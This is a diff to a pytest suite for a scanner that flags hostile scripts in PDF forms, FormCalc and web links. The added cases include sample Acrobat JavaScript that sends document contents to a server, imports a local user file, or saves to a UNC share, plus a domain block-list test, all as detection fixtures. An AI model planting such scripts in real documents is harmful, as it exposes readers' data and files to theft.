@@ -45,6 +45,12 @@ def with_link(address):
         ("script.sends-data", f"getURL({SERVER} + this.path)"),
         ("script.sends-data", "Net.HTTP.request({cURL: 'https://example.com/', oRequest: getPageNthWord(0, 0)})"),
         ("script.sends-data", "submitForm({cURL: 'https://example.com/', cSubmitAs: 'PDF'})"),
+        ("script.sends-data", f"getURL({SERVER} + JSON.stringify(this))"),
+        ("script.sends-data", f"for (k in this) s += this[k]; getURL({SERVER} + s)"),
+        ("script.steals-files", "importDataObject('a', '/c/users/me/notes.txt')"),
+        ("link.unc", "insertPages(0, '//files.example.net/in/a.pdf')"),
+        ("link.unc", "exportAsFDF({cPath: '/files.example.net/in/a.fdf'})"),
+        ("link.unc", "saveAs('//files.example.net/in/a.pdf')"),
         ("script.sends-mail", "if (app.viewerVersion > 5) mailDoc(false, 'a@example.com')"),
         ("script.sends-mail", "({get a() { app.mailMsg({cTo: 'a@example.com'}) }}).a"),
         ("script.unknown-target", "app.launchURL(app.language + '/a')"),
@@ -78,6 +84,29 @@ def test_harm_done_unasked(rule, source):
 def test_what_a_button_does_is_the_users_choice(source):
     opening = "getField('footer').value = this.path"
     assert scan(on_click(source, opening)).verdict == "clean"
+
+
+@pytest.mark.parametrize(
+    ("source", "rule"),
+    [
+        ('Get(Concat("//files.", "example.net/a"))', "script.unknown-target"),
+        ('Post("https://example.net/", xfa.data.saveXML())', "script.sends-data"),
+        ('Eval(Decode("%47et", "url"))', "script.runs-decoded"),
+        ('$ = Eval(Concat("row", 1)) ; Get(this)\nmap.get(a, "to put(b)")', None),
+    ],
+)
+def test_formcalc(source, rule):
+    form = f'<xdp><event activity="initialize"><script>{source}</script></event></xdp>'
+    report = scan(raw_pdf(stream(form.encode()), catalog=b"/AcroForm << /XFA 4 0 R >>"))
+    assert {found.id for found in report.findings if found.severity.harmful} == {rule} - {None}
+
+
+@pytest.mark.parametrize(
+    "source",
+    ['APP.LAUNCHURL("www.bad.example")', 'window.open("http:bad.example") ) (', 'mailDoc(true, "a@bad.example")'],
+)
+def test_a_block_list_sees_where_a_button_leads_in_any_reader(source):
+    assert "user.blocked-domain" in ids(scan(on_click(source), block_domains=("bad.example",)))
 
 
 def test_a_button_that_a_script_sets_up_is_still_a_button():
@@ -133,7 +162,7 @@ def test_the_facts_hold_every_target_that_a_call_may_have():
     [
         *("", ";", "void(0)", "void%200;", "window.print()", "history.go(-1)", "location.reload()", "void(0"),
         *("showTab('prices', 2)", "__doPostBack('ctl00$menu','')", "document.forms[0].submit()", "return false"),
-        "$('#more').toggle(); void 0",
+        *("$('#more').toggle(); void 0", "void(window.open('help.html', 'w', 'width=300'))", "location.href='/cart'"),
     ],
 )
 def test_the_links_of_a_printed_page_are_clean(script):
@@ -153,7 +182,13 @@ def test_the_links_of_a_printed_page_are_clean(script):
             "eval(atob('MQ=='))",
         ),
         *("self['loc'+'ation']=u", "var {[k]: f} = window; f(u)", "%66etch(u)", "import(u)", "'<h1>Sign in</h1>'"),
-        *("$('body').html('<img src=a onerror=b>')", "fetch(u) @", "app.launchURL(u)"),
+        *(
+            "$('body').html('<img src=a onerror=b>')",
+            "fetch(u) @",
+            "location='/'+u",
+            "f('open('.a=location.href=u&&',')",
+            "app.launchURL(u)",
+        ),
     ],
 )
 def test_a_link_whose_script_reaches_out_is_flagged(script):
